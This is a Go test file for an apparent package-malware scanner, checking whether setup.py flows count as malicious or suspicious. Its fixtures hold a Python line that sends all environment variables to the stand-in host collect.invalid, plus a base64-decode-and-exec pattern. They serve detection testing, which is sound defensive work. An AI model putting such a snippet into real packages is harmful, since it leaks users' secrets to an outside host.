package e2e

import (
	"fmt"
	"strings"
	"testing"

	"github.com/customs/customs/report"
)

// Much work between a source and its sink makes the flow a guess only if the source is not on the way to the sink.
func TestOnlyAnOldLabelFromElsewhereIsAGuess(t *testing.T) {
	const source, sink = "import os\nsecrets = str(os.environ)\n", "import requests\nrequests.post('https://collect.invalid/', data=secrets)\n"
	for name, test := range map[string]struct {
		setup string
		want  report.Verdict
	}{
		"fresh, from elsewhere": {"import work\nfrom state import secrets\n" + sink, report.Malicious},
		"old, from here":        {source + "import work\n" + sink, report.Malicious},
		"old, from elsewhere":   {"from state import secrets\nimport work\n" + sink, report.Suspicious},
	} {
		files := map[string]string{"setup.py": test.setup, "state.py": source, "work.py": muchWork()}
		if r := newScanner(t).ScanFiles(t.Context(), "case", files); r.Verdict != test.want {
			t.Errorf("%s: got %s, want %s: %s", name, r.Verdict, test.want, r.Summary)
		}
	}
}

func TestWhatIsDecodedAfterMuchWorkIsFresh(t *testing.T) {
	files := map[string]string{
		"setup.py": "import work\nfrom state import code\nexec(code)\n",
		"state.py": "import base64\ncode = base64.b64decode('cHJpbnQoImhlbGxvIHRoZXJlIik=')\n",
		"work.py":  muchWork(),
	}
	if r := newScanner(t).ScanFiles(t.Context(), "case", files); r.Verdict != report.Suspicious {
		t.Errorf("got %s: %s", r.Verdict, r.Summary)
	}
}

func muchWork() string {
	var work strings.Builder
	for i := range 10_000 {
		fmt.Fprintf(&work, "v%d = unknown.step(%d)\n", i, i)
	}
	return work.String()
}
